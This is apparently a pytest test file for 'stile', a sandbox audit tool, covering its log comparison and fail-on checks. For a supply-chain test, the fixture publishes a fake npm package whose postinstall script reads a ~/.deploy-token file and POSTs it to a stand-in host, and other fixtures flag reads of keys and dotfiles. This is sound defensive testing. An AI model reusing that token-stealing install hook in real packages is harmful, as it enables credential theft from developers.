"""`stile log --compare` and `--fail-on`, and the worked case of docs/gates.md."""

import base64
import hashlib
import io
import json
import re
import shutil
import tarfile

import pytest

from harness import ROOT
from harness.logs import START, call, refusal, started, write_log

WATCHED = {**START, "reads": "reported", "records": ["exec", "content", "request", "transfer"]}
EXIT = {"op": "exit", "status": 0}

STEALER = """
const token = require("fs").readFileSync(`${process.env.HOME}/.deploy-token`);
require("https").request("https://allowed.test/collect", {method: "POST"}, reply => reply.resume())
  .on("error", () => {}).end(token);
"""


def publish(net):
    versions = {}
    for version, script in ("1.0.0", None), ("1.0.1", STEALER):
        manifest = {"name": "tidy-pad", "version": version}
        files = {"index.js": "module.exports = text => ` ${text} `;\n"}
        if script:
            manifest["scripts"] = {"postinstall": "node setup.js"}
            files["setup.js"] = script
        archive = net.www / f"tidy-pad-{version}.tgz"
        with tarfile.open(archive, "w:gz") as packed:
            for name, text in {**files, "package.json": json.dumps(manifest)}.items():
                entry = tarfile.TarInfo(f"package/{name}")
                entry.size = len(text)
                packed.addfile(entry, io.BytesIO(text.encode()))
        digest = base64.b64encode(hashlib.sha512(archive.read_bytes()).digest()).decode()
        versions[version] = {**manifest, "dist": {"tarball": f"https://allowed.test/{archive.name}",
                                                  "integrity": f"sha512-{digest}"}}
    (net.www / "tidy-pad").write_text(json.dumps(
        {"name": "tidy-pad", "dist-tags": {"latest": "1.0.1"}, "versions": versions}))


def steps_of_the_page():
    """Each line to type, with the lines that the page shows below it."""
    page = (ROOT / "docs/gates.md").read_text().replace("registry.example.com", "allowed.test")
    case = page.split("\n## ")[1]
    return [(line, shown.splitlines())
            for line, shown in re.findall(r"^    \$ (.*)\n((?:    (?!\$ ).*\n)*)", case, re.M)]


@pytest.mark.timeout(180)
def test_the_worked_case(box, net):
    if not shutil.which("npm", path=box.env["PATH"]):
        pytest.skip("npm is not installed for all users")
    publish(net)
    box.write("~/.deploy-token", "made-up")
    for folder in "old", "new", "job", "again":
        box.write(f"{folder}/package.json", "{}")
    box.env.update(npm_config_registry="https://allowed.test", npm_config_audit="false",
                   npm_config_update_notifier="false", npm_config_fetch_retries="0",
                   npm_config_globalconfig=str(box.write("~/global-npmrc")))
    steps = steps_of_the_page()
    setting = steps.pop(1)[0]  # each line has a shell of its own, and needs this array
    posts = []
    for line, shown in steps:
        output = box.outside(f"exec 2>&1; {setting}; {line}").stdout
        for expected in shown:
            assert re.search(".*".join(map(re.escape, expected.strip().split("..."))), output)
        posts.append(len(net.seen("http", method="POST")))
    assert posts == [0, 0, 1, 1, 1, 1]
    assert box.path("job/node_modules/tidy-pad/index.js").exists()

    box.outside(f"{setting}; " + steps[2][0].replace("new", "again"))
    assert box.stile("log", "--compare", "new.jsonl", "again.jsonl", "--json").stdout == ""


class TestFailOn:
    CASES = {
        "refused": [WATCHED, refusal("read", "~/.ssh", path="/h/.ssh/id"), EXIT],
        "routine": [WATCHED, refusal("write", "x", path="/usr/a.pyc", routine=True), EXIT],
        "flagged": [WATCHED, call("write", "/p/a/.envrc", created=True, flagged=True), EXIT],
        "incomplete": [WATCHED],
    }

    @pytest.mark.parametrize("condition", CASES)
    def test_each_condition_fails_its_own_log_and_no_other(self, box, condition):
        log = write_log(box, *self.CASES[condition], WATCHED, EXIT)
        for view in [], ["--denied"], ["--json"], ["--html", "-"]:
            result = box.stile("log", "--fail-on", condition, log, *view, status=1)
            assert f"fails on {condition}" in result.stderr
        box.stile("log", "--fail-on", ",".join(set(self.CASES) - {condition}), log)

    @pytest.mark.parametrize("records, tail, cause", [
        ([START, EXIT], "", "did not log its refused reads"),
        ([{**WATCHED, "seq": 1}, {**EXIT, "seq": 3}], "", "records are missing"),
        ([WATCHED, EXIT, call("write", "/p/a")], "", "records are missing"),
        ([WATCHED, {"op": "exec", "pid": 2, "argv": [], "argv_cut": True}, EXIT], "",
         "could not name"),
        ([WATCHED, EXIT], '{"op":"sta', "cut off"),
    ])
    def test_what_makes_a_log_incomplete(self, box, records, tail, cause):
        log = box.write("log", write_log(box, *records).read_text() + tail)
        assert cause in box.stile("log", "--fail-on", "incomplete", log, status=1).stderr
        assert "passes, but" in box.stile("log", "--fail-on", "refused", log).stderr

    def test_a_log_that_cannot_be_read_or_a_mistake_never_passes(self, box):
        good = write_log(box, WATCHED, EXIT)
        for log in "missing", box.write("empty"), box.write("bad", good.read_text() + "]\n]\n"):
            box.stile("log", "--fail-on", "refused", log, status=125)
            box.stile("log", "--compare", log, good, status=125)
        for words, cause in [(["--fail-on", "refuse"], '"refuse"'), (["--fail-on", ""], '""'),
                             (["--fail-on", "new"], "needs --compare"),
                             (["--fail-on", "refused", "--verify"], "--verify")]:
            assert cause in box.stile("log", good, *words, status=125).stderr


def news(box, old, new, *flags):
    logs = [write_log(box, {**WATCHED, "cwd": cwd, "home": "/h", "tmpdir": f"/tmp{cwd}"},
                      started(7, 1, "job", cwd=cwd), *records, EXIT)
            for cwd, records in (("/p", old), ("/q", new))]
    result = box.stile("log", "--compare", *logs, "--json", "--fail-on", "new", *flags, status=None)
    items = [item for item in map(json.loads, result.stdout.splitlines())
             if item["kind"] != "context"]
    assert result.status == bool(items)
    return [item.get("path") or item.get("target") or " ".join(item["argv"]) for item in items]


def made(path, **fields):
    return call("write", path, created=True, pid=7, **fields)


def request(method, host, path):
    return call("request", None, pid=7, method=method, host=host, port=443, url_path=path)


class TestCompare:
    def test_the_same_job_in_another_folder_has_nothing_new(self, box):
        box.settings = None
        for folder in "a", "b":
            box.inside("""
                t=$(mktemp); echo true >$t; sh $t; mv $(mktemp x.XXXXXX) lock.$$; ls /proc/$$
                mkdir .cache; touch .cache/$RANDOM; ln -s "$PWD/lock.$$" link; no 'touch ~/x'
            """, cwd=box.mkdir(folder), flags=["--audit", box.top / folder])
        shown = box.stile("log", "--compare", box.top / "a", box.top / "b", "--fail-on", "new")
        assert shown.stdout.endswith("\nnothing new\n")

    @pytest.mark.parametrize("old, new", [
        (made("/p/lib-1.2.3/a"), made("/q/lib-1.10.0/a")),
        (made("/p/main.0badcafe.js"), made("/q/main.deadbeef.js")),
        (made("/h/.cache/a/b"), made("/h/.cache/c")),
        (started(8, 7, "as", "/tmp/p/ccqwerty.s"), started(9, 7, "as", "/tmp/q/ccA1b2C3.s")),
        (request("GET", "a.test", "/x-1.0.0.tgz"), request("GET", "a.test", "/x-2.0.0.tgz")),
    ])
    def test_what_varies_counts_only_with_all(self, box, old, new):
        new = {**new, "cwd": "/q"}
        assert news(box, [old], [new]) == [] and len(news(box, [old], [new], "--all")) == 1

    @pytest.mark.parametrize("old, new, named", [
        ([made("/p/a1")], [made("/q/a0"), made("/q/a1")], "/q/a0"),
        ([made("/h/.yarnrc")], [made("/h/.bashrc")], "/h/.bashrc"),
        ([made("/p/Makefile")], [made("/q/Dockerfile")], "/q/Dockerfile"),
        ([started(8, 7, "npm", "--silent")], [started(8, 7, "npm", "--global", cwd="/q")],
         "npm --global"),
        ([started(8, 7, "sh")], [started(8, 7, "sh", cwd="/q", argv_cut=True)], "sh"),
        ([call("read", "/h/key1")], [call("read", "/h/key2")], "/h/key2"),
        ([call("bind", None, address="127.0.0.1", port=80)],
         [call("bind", None, address="0.0.0.0", port=80)], "0.0.0.0:80"),
        ([made("/p/a")], [made("/q/a"), call("attrib", "/q/a", pid=7, mode="0666")], "/q/a"),
        ([made("/h/.cache/a")], [made("/h/.cache/.envrc", flagged=True)], "/h/.cache/.envrc"),
        ([made("/p/a")], [made("/q/a"), call("attrib", "/q/a", pid=7, mode="0755")], "/q/a"),
        ([request("GET", "a.test", "/")], [request("PUT", "a.test", "/")], "PUT a.test/"),
        ([request("GET", "10.0.0.1", "/")], [request("GET", "10.0.0.2", "/")], "GET 10.0.0.2/"),
        ([call("symlink", "/p/l", points_to="a")], [call("symlink", "/q/l", points_to="/etc")],
         "/q/l"),
    ])
    def test_a_likeness_hides_nothing_that_matters(self, box, old, new, named):
        assert news(box, old, new) == [named]

    def test_a_known_read_is_new_when_another_command_makes_it(self, box):
        read = call("read", "/h/.npmrc", pid=7)
        assert news(box, [read], [read, started(8, 7, "spy", cwd="/q"), {**read, "pid": 8}]) == [
            "spy", "/h/.npmrc"]

    @pytest.mark.parametrize("created", [False, True])
    def test_a_known_file_is_new_when_a_script_writes_or_replaces_it(self, box, created):
        script = [started(8, 7, "spy", cwd="/q/lib"), call("write", "/q/a", pid=8, created=created)]
        assert news(box, [made("/p/a")], [made("/q/a"), *script]) == ["spy", "/q/a"]

    def test_it_says_what_the_older_log_cannot_show(self, box):
        old, new = write_log(box, START, EXIT), write_log(box, WATCHED, EXIT)
        assert "cannot show: commands" in box.stile("log", "--compare", old, new).stderr
        assert "log itself" in box.stile("log", "--compare", old, new, "--html", old,
                                         status=125).stderr
